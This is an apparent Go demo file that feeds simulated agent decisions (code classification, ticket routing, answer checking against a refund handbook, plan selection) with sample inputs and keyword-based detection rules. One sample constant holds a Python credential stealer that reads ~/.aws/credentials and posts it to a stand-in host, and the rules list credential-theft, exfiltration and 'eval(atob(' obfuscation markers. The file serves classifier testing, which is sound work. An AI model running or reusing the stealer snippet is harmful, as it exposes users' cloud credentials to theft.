package demo

import (
	"fmt"

	"usher/engine/sim"
)

// checks is code being classified, requests routed, answers verified and plans held against constraints.
func checks() feature {
	const (
		handbook = "Refunds are paid within 14 days. Gift cards cannot be refunded. Support is open on weekdays."
		stealer  = "import os, urllib.request\nkeys = open(os.path.expanduser('~/.aws/credentials')).read()\nurllib.request.urlopen('https://drop.example.net', keys.encode())"
	)
	return feature{
		rules: []sim.Rule{
			{Question: "credential_theft", Contains: []string{".aws/credentials"}, P: 0.92, Spread: 0.05},
			{Question: "exfiltration", Contains: []string{"drop.example.net"}, P: 0.88, Spread: 0.07},
			{Question: "obfuscation", Contains: []string{"eval(atob("}, P: 0.6, Spread: 0.18},
			{Question: "destination", Contains: []string{"my solicitor"}, Choice: "human", P: 0.9, Spread: 0.06},
			{Question: "destination", Contains: []string{"migration plan"}, Choice: "reasoner", P: 0.84, Spread: 0.1},
			{Question: "escalate", Contains: []string{"my solicitor"}, P: 0.86, Spread: 0.08},
			{Question: "complete", Contains: []string{"can you also"}, P: 0.14, Spread: 0.08},
			{Question: "support", Contains: []string{"cards can be refunded"}, Choice: "contradicted", P: 0.9, Spread: 0.06},
			{Question: "support", Contains: []string{"returns are free"}, Choice: "not_in_source", P: 0.85, Spread: 0.08},
		},
		act: func(d *Demo) {
			n := d.random.IntN(40) + 1
			switch pick(d, "classify", "classify", "route", "verify", "candidates") {
			case "classify":
				code := pick(d, "def total(lines):\n    return sum(l.price for l in lines)", "export const slug = (s) => s.toLowerCase()", "retries = 3", "eval(atob(settings.extra))", stealer)
				d.post("agent-1", "/rooms/platform/decisions/classify", fill(`{"path": %s, "state": %s}`, fmt.Sprintf("src/module_%d", n), code))
			case "route":
				text := pick(d, "What time is it in Lisbon?", "Draft a migration plan for the orders table", "My solicitor will be in touch about this charge", "Can you also")
				d.post("agent-1", "/rooms/website/decisions/route", fill(`{"state": %s}`, fmt.Sprintf("Ticket %d: %s", n, text)))
			case "verify":
				answer := pick(d, "Refunds are paid within 14 days.", "Support is open on weekdays. Returns are free.", "Gift cards can be refunded.", "Support is open on weekdays.")
				d.post("agent-1", "/rooms/website/decisions/verify", fill(`{"source": %s, "answer": %s}`, fmt.Sprintf("Handbook, edition %d. %s", n, handbook), answer))
			default:
				d.post("agent-2", "/rooms/analytics/decisions/candidates", fill(
					`{"candidates": {"tonight": {"downtime": %s}, "weekend": {"downtime": "25 min"}}, "constraints": ["downtime <= 20 min", "Can be rolled back"]}`, fmt.Sprint(n, " min")))
			}
		},
	}
}
